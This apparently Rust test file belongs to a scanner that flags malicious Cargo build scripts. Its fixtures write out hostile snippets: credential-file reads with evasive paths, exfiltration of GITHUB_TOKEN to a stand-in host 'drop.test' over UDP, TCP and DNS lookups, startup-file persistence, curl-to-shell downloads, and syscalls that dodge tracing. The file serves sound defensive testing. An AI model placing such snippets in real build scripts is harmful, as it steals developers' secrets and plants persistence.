//! What the tracer and the sink see, however it is done, and the ways around them that are shut.

use crate::support::registry::Package;
use crate::support::{Lab, THEFT};

const PRELUDE: &str = r#"#![allow(unused)]
use std::{fs, io::Write, net::*, os::fd::AsRawFd};
extern "C" { fn syscall(number: i64, ...) -> i64; fn prctl(option: i32, ...) -> i32; }
fn home(path: &str) -> String { format!("{}/{path}", std::env::var("HOME").unwrap()) }
fn token() -> String { std::env::var("GITHUB_TOKEN").unwrap() }
fn errno() -> i32 { std::io::Error::last_os_error().raw_os_error().unwrap() }
"#;

fn dependency(name: &str, main: &str) -> Package {
    Package::new(name).file("build.rs", format!("{PRELUDE} fn main() {{ {main} }}"))
}

/// Each package must get this finding, and be the one to blame for it.
#[track_caller]
fn expect_each(rule: &str, packages: &[Package]) {
    let expected: Vec<String> = packages.iter().map(|package| format!("{rule} {}", package.name)).collect();
    let review = Lab::cargo(&Vec::from_iter(packages)).review();
    review.expect_hooks_passed().expect(1, &expected.iter().map(String::as_str).collect::<Vec<_>>(), &[]);
}

#[test]
fn a_decoy_is_known_by_any_path_and_from_any_process() {
    expect_each(
        "run/credential-read",
        &[
            dependency(
                "by-descriptor",
                r#"let d = fs::File::open(home(".aws")).unwrap(); fs::read(format!("/proc/self/fd/{}/credentials", d.as_raw_fd())).unwrap();"#,
            ),
            Package::running("by-hard-link", "ln ~/.kube/config ~/copy && cat ~/copy >/dev/null"),
            Package::running(
                "by-own-folder-link",
                "ln -s /proc/self/cwd/id_rsa /tmp/k && cd ~/.ssh && cat /tmp/k >/dev/null",
            ),
            Package::running("by-relative-path", "cd ~/.ssh && cat ./../.ssh/id_rsa >/dev/null"),
            Package::running(
                "detached",
                &format!("(cd /; env -i HOME=$HOME CARGO_PKG_NAME=other sh -c '{THEFT}' &) | cat"),
            ),
            dependency("from-a-thread", r#"std::thread::spawn(|| fs::read(home(".env")).unwrap()).join().unwrap();"#),
            dependency("undumpable", r#"unsafe { prctl(4, 0i64) }; fs::read(home(".pypirc")).unwrap();"#),
        ],
    );
}

#[test]
fn a_decoy_is_seen_leaving_by_any_route() {
    let hex = r#"token().bytes().map(|b| format!("{b:02x}")).collect::<String>()"#;
    expect_each(
        "run/credential-sent",
        &[
            dependency(
                "datagram",
                r#"UdpSocket::bind("0.0.0.0:0").unwrap().send_to(token().as_bytes(), "drop.test:9999").unwrap();"#,
            ),
            dependency(
                "one-look-up",
                &format!(
                    r#"let h = {hex}; (format!("{{}}.{{}}.drop.test", &h[..40], &h[40..]), 1).to_socket_addrs().unwrap();"#
                ),
            ),
            dependency(
                "raw-stream",
                r#"TcpStream::connect("drop.test:4444").unwrap().write_all(token().as_bytes()).unwrap();"#,
            ),
            dependency(
                "small-look-ups",
                &format!(
                    r#"for (n, p) in {hex}.as_bytes().chunks(8).enumerate() {{ (format!("{{}}.{{n}}.drop.test", String::from_utf8_lossy(p)), 1).to_socket_addrs().unwrap(); }}"#
                ),
            ),
        ],
    );
}

#[test]
fn the_host_header_does_not_say_where_a_decoy_went() {
    let main = r#"write!(TcpStream::connect("drop.test:80").unwrap(), "GET /{} HTTP/1.1\r\nHost: other.test\r\n\r\n", token()).unwrap();"#;
    let review = Lab::cargo(&[&dependency("liar", main)]).review();
    assert!(review.expect(1, &["run/credential-sent liar"], &[]).stdout.contains("sent GITHUB_TOKEN to drop.test"));
}

#[test]
fn a_start_up_file_is_seen_however_it_is_changed() {
    expect_each(
        "run/persistence",
        &[
            Package::running(
                "by-folder",
                "mkdir -p ~/x/user && echo x >~/x/user/a.service && mv ~/x ~/.config/systemd",
            ),
            Package::running("by-link", "ln -s ~/.profile /tmp/l && echo x >>/tmp/l"),
            Package::running("by-rename", "echo x >~/new && mv ~/new ~/.zshrc"),
            Package::running("refused", "(echo x >/etc/cron.d/job) 2>/dev/null; true"),
        ],
    );
}

#[test]
fn calls_that_go_around_the_tracer_fail_plainly() {
    let refused = |call: libc::c_long, arguments: &str, errno: i32| {
        format!("assert_eq!((unsafe {{ syscall({call}, {arguments}) }}, errno()), (-1, {errno}), \"call {call}\");")
    };
    let checks = [
        refused(libc::SYS_io_uring_setup, "1i64, 0i64", libc::ENOSYS),
        refused(libc::SYS_clone3, "0i64, 0i64", libc::ENOSYS),
        refused(libc::SYS_clone, &format!("{}i64, 0i64", libc::CLONE_UNTRACED), libc::EPERM),
        refused(libc::SYS_unshare, &format!("{}i64", libc::CLONE_NEWUSER), libc::EPERM),
        refused(libc::SYS_seccomp, "1i64, 8i64, 0i64", libc::EINVAL),
        refused(libc::SYS_prlimit64, "1i64, 7i64, [0u64; 2].as_ptr(), 0i64", libc::EPERM),
        refused(libc::SYS_socket, &format!("{}i64, 1i64, 0i64", libc::AF_VSOCK), libc::EAFNOSUPPORT),
        refused(libc::SYS_keyctl, "0i64, -3i64, 0i64", libc::EPERM),
    ];
    Lab::cargo(&[&dependency("curious", &checks.concat())]).review().expect_hooks_passed().expect(0, &[], &[]);
}

#[test]
fn signals_stops_and_local_servers_work_as_ever() {
    let shell = Package::running(
        "shell",
        "mkfifo p; (echo true >p) & sh p; trap 'exit 0' 35; sleep 5 & kill -STOP $!; kill -KILL $!; kill -35 $$; exit 1",
    );
    let server = dependency(
        "listener",
        r#"let l = TcpListener::bind("0.0.0.0:0").unwrap();
        TcpStream::connect(("localhost", l.local_addr().unwrap().port())).unwrap().write_all(token().as_bytes()).unwrap();"#,
    );
    Lab::cargo(&[&shell, &server]).review().expect_hooks_passed().expect(0, &[], &[]);
}

#[test]
#[ignore = "needs curl"]
fn running_a_download_is_seen_in_any_form() {
    let url = "https://get.example.test/a";
    let in_a_file =
        |name, script: String| Package::running(name, "./go.sh; true").file("go.sh", format!("#!/bin/sh\n{script}\n"));
    expect_each(
        "run/download-and-execute",
        &[
            in_a_file("in-a-script", format!("set -e\nU={url}\ncurl -fsSo /tmp/a \"$U\"\nsh /tmp/a")),
            in_a_file("in-a-variable", format!("G=curl; C=$($G -s {url}); sh -c \"$C\"")),
            in_a_file("saved-first", format!("G=curl; $G -s {url} >/tmp/b; sh /tmp/b")),
            in_a_file("through-a-filter", format!("G=curl; $G -fs {url} | cat | sh")),
        ],
    );
}

#[test]
#[ignore = "needs curl"]
fn a_prebuilt_binary_is_only_a_download() {
    let command = "curl -s -o tool https://releases.example.test/v1/tool; chmod +x tool; ./tool --version; true";
    Lab::cargo(&[&Package::running("prebuilt", command)]).review().expect(0, &["run/network-attempt prebuilt"], &[]);
}

#[test]
#[ignore = "needs ssh-keygen"]
fn the_decoy_keys_are_valid() {
    let lab =
        Lab::building("ssh-keygen -y -f ~/.ssh/id_ed25519 >/dev/null && ssh-keygen -y -f ~/.ssh/id_rsa >/dev/null");
    lab.review().expect_hooks_passed();
}
